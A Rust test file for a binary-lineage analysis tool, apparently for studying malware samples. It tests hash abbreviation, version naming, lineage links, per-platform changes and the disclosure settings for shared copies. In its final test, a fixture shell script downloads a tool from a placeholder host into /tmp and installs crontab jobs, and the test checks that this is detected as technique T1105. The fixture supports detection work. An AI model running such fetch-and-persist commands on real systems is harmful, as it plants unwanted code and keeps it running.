//! The document behind the lineage's view, and the names in it.

use itertools::Itertools;
use stemma::{
    analysis::{
        Disclosure, Study,
        lineage::{Annotation, Edit, Infer, LineageStudy, Look, Scope, Shown, Summarise, shown::Standing},
    },
    beliefs::{Claim, Statement},
    figure::EdgeKind,
    job::Job,
    sample::{Build, Mark, View},
    text::{abbreviate_hashes, short_names},
};

use stemma::sample::platform::{Platform, Processor};

use super::{
    common::{context, items},
    platforms::{ARM, X86, build, features, linux, of},
    support::{dated, failure, listed, program, run, study},
};

fn name(study: &mut LineageStudy, sample: &str, name: &str) {
    let annotation = Annotation { name: name.to_owned(), ..Annotation::default() };
    study.apply(Edit::Annotate(vec![(Scope::Version(sample.to_owned()), annotation)])).unwrap();
}

fn links(shown: &Shown, standing: Standing) -> String {
    let links = shown.links.iter().filter(|link| link.standing == standing);
    links.map(|link| format!("{}>{}", shown.name(link.from), shown.name(link.to))).sorted().join(" ")
}

/// Four releases for two platforms. From `v2` on, the x86 builds have five strings more.
fn ported() -> LineageStudy {
    let builds = (0..4).cartesian_product([("v", ARM), ("w", X86)]);
    let mut study = of(builds.map(|(number, (prefix, on))| {
        let mut features = features(number, on);
        let extra = (0..5).filter(|_| on == X86 && number >= 2).map(|it| format!("string:service {it}"));
        features.views.entry(View::Strings).or_default().extend(extra);
        build(&format!("{prefix}{number}"), &features, Build::on(on))
    }));
    run(&mut study);
    study
}

#[test]
fn hashes_in_names_are_abbreviated_and_stay_apart() {
    let [one, twin, other] = ["0123456789abcdef", "0123456789abcd00", "fedcba9876543210"].map(|start| start.repeat(4));
    let names =
        [format!("{one}.exe"), format!("é/{one}.json"), twin, format!("{other} (2)"), "deadbeef.dll".to_owned()];
    assert_eq!(
        abbreviate_hashes(names.iter().map(String::as_str)),
        ["0123456789abcde.exe", "é/0123456789abcde.json", "0123456789abcd0", "fedcba987654 (2)", "deadbeef.dll"]
    );
    let short = short_names(names.iter().map(String::as_str), 14);
    assert!(short.iter().all_unique() && short.iter().all(|name| name.chars().count() <= 14), "{short:?}");
}

#[test]
fn a_version_has_one_name_everywhere() {
    let hashes = ["a1", "b2", "c3"].map(|pair| pair.repeat(32));
    let mut study = of((0..3).map(|it| build(&hashes[it], &features(it, X86), Build::on(X86))));
    run(&mut study);
    let names = |study: &LineageStudy| study.version_names().into_iter().sorted().collect_vec();
    assert_eq!(names(&study), ["a1a1a1a1a1a1", "b2b2b2b2b2b2", "c3c3c3c3c3c3"]);
    name(&mut study, "a1a1a1a1a1a1", "Spring");
    name(&mut study, &hashes[1], "Autumn");
    name(&mut study, &hashes[2], "Autumn");
    assert_eq!(names(&study), ["Autumn (b2b2b2b2b2b2)", "Autumn (c3c3c3c3c3c3)", "Spring"]);
    let labels = study.graph(Look::default()).unwrap().nodes.into_iter().map(|node| node.label).collect_vec();
    assert_eq!(labels, study.version_names());
    for (version, name) in labels.iter().enumerate() {
        assert_eq!(study.version_called(name).unwrap(), version);
    }

    study.apply(Edit::State(Statement::new(&hashes[0], &hashes[1], Claim::Require))).unwrap();
    let refusal = study.apply(Edit::State(Statement::new(&hashes[1], &hashes[0], Claim::Require))).unwrap_err();
    assert!(refusal.to_string().contains("Spring") && !refusal.to_string().contains("a1a1"), "{refusal}");
}

#[test]
fn the_links_follow_the_threshold_and_the_prior_and_are_those_of_the_figure() {
    let mut study = study([listed(&[0, 1, 2]), dated(0..4)]);
    study.apply(Edit::State(Statement::new("v0", "v3", Claim::Require))).unwrap();
    study.record(Infer::new(&study, true).finish(&context()).unwrap());
    let shown = study.shown(Look::default()).unwrap();
    assert_eq!(links(&shown, Standing::Confirmed), "v0>v3");
    assert!(shown.graph(&study).edges.iter().any(|edge| edge.kind == EdgeKind::Confirmed));

    study.threshold = 1.0;
    let shown = study.shown(Look { without_prior: true, ..Look::default() }).unwrap();
    assert!(shown.has(Standing::Doubtful) && !shown.has(Standing::Confirmed));
    assert_eq!(shown.view(), "This is the lineage without the prior (no dates or beliefs) at a threshold of 1.00.");

    for (threshold, without_prior) in [0.01, 0.05, 0.5, 1.0].into_iter().cartesian_product([false, true]) {
        study.threshold = threshold;
        let shown = study.shown(Look { without_prior, ..Look::default() }).unwrap();
        let graph = shown.graph(&study);
        let drawn = graph.edges_at(threshold).into_iter().map(|edge| (edge.from, edge.to)).sorted().collect_vec();
        assert_eq!(drawn, shown.links.iter().map(|link| (link.from, link.to)).sorted().collect_vec());
        for (child, parents) in shown.tree.parents.iter().enumerate() {
            assert_eq!(shown.parents(child).map(|link| link.from).collect_vec(), *parents);
        }
    }
}

#[test]
fn each_platform_has_its_own_changes_and_is_named() {
    let study = ported();
    let [parent, child] = ["v1", "v2"].map(|name| study.version_called(name).unwrap());
    let told = |platform: Option<Platform>| {
        let shown = study.shown(Look { platform, ..Look::default() }).unwrap();
        let Ok(lines) = Summarise::new(&study, &shown, [child].into_iter()).unwrap().finish(&context());
        let compared = shown.comparisons(&study, parent, child);
        (compared.iter().map(|job| job.platform().unwrap()).join(" "), lines[0].1.brief.clone())
    };
    assert_eq!(told(None), ("Linux ARM Linux x86".into(), "Linux ARM: 8 strings · Linux x86: 13 strings".into()));
    assert_eq!(
        told(study.result.as_ref().unwrap().platform_called("linux X86")),
        ("Linux x86".into(), "13 strings".into())
    );
    assert_eq!(told(Some(linux(Processor::Mips))), told(None));
}

#[test]
fn a_shared_copy_has_every_file_with_its_platform() {
    let study = ported();
    let shown = study.for_sharing(&Disclosure { names: true, ..Disclosure::default() }).shown(Look::default()).unwrap();
    let files = shown.versions.iter().flat_map(|version| &version.files);
    let files = files
        .map(|file| format!("{}:{}", file.name, file.platform.unwrap().processor().unwrap().name()))
        .sorted()
        .join(" ");
    assert_eq!(files, "v0:ARM v1:ARM v2:ARM v3:ARM w0:x86 w1:x86 w2:x86 w3:x86");
}

#[test]
fn hashes_are_labelled_and_cut_and_refused_files_are_listed() {
    let whole = program("native/mingw.exe");
    let mut study = study([items("whole.exe", &whole), items("cut.exe", &whole[..whole.len() / 2])]);
    assert_eq!(failure(&mut study, items("secret.exe", b"MZ\0\0")), None);
    run(&mut study);
    for names in [true, false] {
        let disclosure = Disclosure { names, ..Disclosure::default() };
        let shown = study.for_sharing(&disclosure).shown(Look::default()).unwrap().with_files_of(&study);
        let files = shown.versions.iter().flat_map(|version| &version.files).collect_vec();
        assert_eq!(files.iter().filter(|file| file.marks == [Mark::CutShort]).count(), 1);
        assert!(
            files.iter().all(|file| file.hashes.iter().map(|it| it.algorithm.name()).eq(["MD5", "SHA-1", "SHA-256"]))
        );
        assert_eq!(shown.refused[0].path, if names { "secret.exe" } else { "refused file 1" });
    }

    let disclosure = Disclosure { evidence: true, ..Disclosure::default() };
    let received = study.for_sharing(&disclosure);
    let shown = received.for_sharing(&disclosure).shown(Look::default()).unwrap().with_files_of(&received);
    let mut files = shown.versions.iter().flat_map(|version| &version.files);
    assert!(files.all(|file| file.hashes.iter().map(|it| it.algorithm.name()).eq(["SHA-256"])));
}

#[test]
fn behaviours_come_with_their_techniques() {
    let mut study =
        study([items("fetch.sh", "#!/bin/sh\ncurl -o /tmp/tool http://example.test/tool\ncrontab /tmp/jobs\n")]);
    run(&mut study);
    let shown = study.for_sharing(&Disclosure::default()).shown(Look::default()).unwrap();
    let techniques = shown.versions[0].behaviours.iter().flat_map(|it| &it.techniques).collect_vec();
    assert!(techniques.iter().any(|id| *id == "T1105"), "{:?}", shown.versions[0].behaviours);
}
